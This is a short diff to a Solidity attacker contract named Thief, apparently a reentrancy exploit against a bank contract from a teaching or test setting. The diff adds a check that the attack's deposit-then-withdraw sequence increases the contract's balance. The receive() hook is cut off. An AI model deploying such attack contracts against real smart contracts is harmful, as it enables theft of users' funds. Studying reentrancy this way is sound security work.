@@ -15,8 +15,10 @@ contract Thief {
     }
 
     function attack() external payable {
+        uint256 before = address(this).balance;
         bank.deposit{value: msg.value}();
         bank.withdraw();
+        require(address(this).balance > before, "The attack gains nothing");
     }
 
     receive() external payable {
